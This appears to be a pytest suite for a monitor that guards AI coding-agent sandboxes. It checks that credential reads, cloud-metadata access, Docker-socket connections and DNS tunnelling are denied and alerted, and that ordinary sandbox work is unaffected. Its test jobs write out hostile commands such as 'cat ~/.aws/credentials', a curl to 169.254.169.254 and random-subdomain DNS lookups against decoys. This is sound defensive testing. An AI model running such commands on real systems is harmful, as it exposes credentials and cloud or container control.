"""Under the sandboxes that agents bring, the four denials hold and the sandbox works as before."""

import base64
import os

import layouts
import pytest
from harness import IN_GUEST

METADATA = "169.254.169.254" if IN_GUEST else "127.0.0.169"
POLICY = None if IN_GUEST else {"rules": [{"id": "net.metadata", "connect": [METADATA]}]}

sealed_only, one_guest = pytest.mark.sealed_only, pytest.mark.one_guest


def alarms(events):
    return [event for event in events if event.get("is_alert") or event.outcome == "denied"]


def claims(events):
    return [
        (event.program, event.at("unmapped.claim.protocol"), event.at("dst_endpoint.hostname"))
        for event in events.where(kind="proxy")
    ]


@pytest.mark.parametrize(
    "layout",
    [
        pytest.param(layouts.CLAUDE_CODE, id="claude-code", marks=one_guest),
        pytest.param(layouts.CODEX, id="codex", marks=sealed_only),
        pytest.param(layouts.LANDLOCK, id="landlock", marks=one_guest("6.1")),
        pytest.param(layouts.WORKTREE, id="worktree", marks=sealed_only),
    ],
)
def test_the_four_denials_hold(user, run, servers, layout):
    resolver, web = servers.dns(), servers.tcp()
    metadata, docker = servers.tcp(METADATA, 80), servers.unix("/run/docker.sock")
    pieces = [base64.b32encode(os.urandom(25)).decode().lower() for _ in range(14)]
    names = [f"{piece}.t.tunnel.example" for piece in pieces]
    urls = " ".join(f"http://{name}:{web.port}/" for name in names)
    job = f"""
        cat ~/.aws/credentials
        curl -sf http://{METADATA}/
        probe 'socket stream /run/docker.sock; connect /run/docker.sock; show'
        curl -sf --fail-early {urls} >/dev/null
        echo done"""
    layouts.furnish(user, job)
    assert "decoy-secret" in user.run(layout, check=True).stdout
    assert metadata.received and docker.received and set(names) <= set(resolver.names)
    for heard in (metadata.received, docker.received, resolver.names):
        heard.clear()

    result = run(layout, policy=POLICY, check=True)
    assert "decoy-secret" not in result.stdout and result.stdout.endswith("done\n")
    assert not metadata.received and not docker.received
    assert 0 < len(set(names) & set(resolver.names)) * len(pieces[0]) <= 512
    four = {"cred.aws", "net.metadata", "sock.runtime", "dns.tunnel"}
    assert {event.rule for event in result.events.denied} == four
    assert {event.rule for event in alarms(result.events)} == four
    assert {program for program, _, _ in claims(result.events)} <= {"curl"}


WORK = """
    try() {{ name=$1; shift; if "$@" >/dev/null 2>&1; then echo $name; else echo no $name; fi; }}
    try workspace touch made
    try home touch ~/made
    try hook touch .git/hooks/pre-commit
    try status git status
    try proxy curl -sf http://registry.example:{port}/
    try refused curl -sf http://refused.example:{port}/
    try direct curl -sf --noproxy '*' http://127.0.0.1:{port}/
    try unix probe 'socket stream /run/other.sock'
    try outsider grep -q pytest /proc/{outsider}/cmdline
"""


@sealed_only
@pytest.mark.parametrize(
    ("layout", "filter", "works"),
    [
        pytest.param(layouts.CLAUDE_CODE, "--no-unix", "workspace status proxy", id="claude-code"),
        pytest.param(layouts.CODEX, "--no-unix", "workspace status proxy", id="codex"),
        pytest.param(
            layouts.LANDLOCK, "--no-internet", "workspace hook status unix outsider", id="landlock"
        ),
    ],
)
def test_the_sandbox_allows_and_refuses_what_it_did(user, run, servers, layout, filter, works):
    servers.dns()
    outsider = os.getpid()
    layouts.furnish(user, WORK.format(port=servers.tcp().port, outsider=outsider))
    before = user.run(layout, env={"FILTER": filter}, check=True).stdout
    assert [line for line in before.splitlines() if " " not in line] == works.split()

    result = run(layout, env={"FILTER": filter}, check=True)
    assert result.stdout == before
    assert not alarms(result.events)


@sealed_only
@pytest.mark.parametrize("layout", [layouts.CLAUDE_CODE, layouts.CODEX], ids=["claude", "codex"])
def test_a_tool_s_claims_are_recorded_once_and_the_proxy_s_query_too(user, run, servers, layout):
    resolver, port = servers.dns(), servers.tcp().port
    job = f"""set -e
        curl -sf http://plain.example:{port}/ http://plain.example:{port}/
        curl -sf --proxytunnel http://tunnelled.example:{port}/
        curl -sf --proxy socks5h://127.0.0.1:3128 http://socks.example:{port}/
        ! curl -sf http://refused.example:{port}/"""
    layouts.furnish(user, job)
    result = run(layout, check=True)
    assert claims(result.events) == [
        ("curl", "http", "plain.example"),
        ("curl", "http", "plain.example"),
        ("curl", "http-connect", "tunnelled.example"),
        ("curl", "socks5", "socks.example"),
        ("curl", "http", "refused.example"),
    ]
    assert "refused.example" in resolver.names
    assert result.events.where(kind="dns", target="refused.example", program="python3")
    assert not alarms(result.events)


@sealed_only
def test_worktrees_come_and_go_with_no_alarm(user, run):
    layouts.furnish(user, "")
    for number in range(150):
        user.write(f"work/source/{number}.c")
    user.write("work/.env")
    script = """set -e
        cd work; git add -A; git commit -qm second
        for tree in ~/beside .claude/worktrees/within; do
            git worktree add -q $tree
            (cd $tree; date >file; git add file; git commit -qm third; git config user.name B)
            git worktree move $tree $tree-moved
            git worktree remove $tree-moved
        done
        git merge -q beside; git worktree prune; git gc -q; git log --format=%s"""
    result = run(script, check=True)
    assert result.stdout.split() == ["third", "second", "first"]
    assert not result.events.denied
    assert not [event for event in result.events if event["severity_id"] >= 3]


@pytest.mark.guest_only
@one_guest
def test_a_runtime_socket_is_denied_on_a_read_only_mount_of_another_name(user, run, servers):
    docker = servers.unix("/run/docker.sock")
    script = """bwrap --ro-bind / / --dev /dev --tmpfs /tmp --ro-bind /run/docker.sock /tmp/x \
        probe 'socket stream /tmp/x; connect /tmp/x; show'"""
    user.run(script, check=True)
    result = run(script)
    assert (result.status, len(docker.received)) == (1, 1)
    assert result.events.denied.one().rule == "sock.runtime"
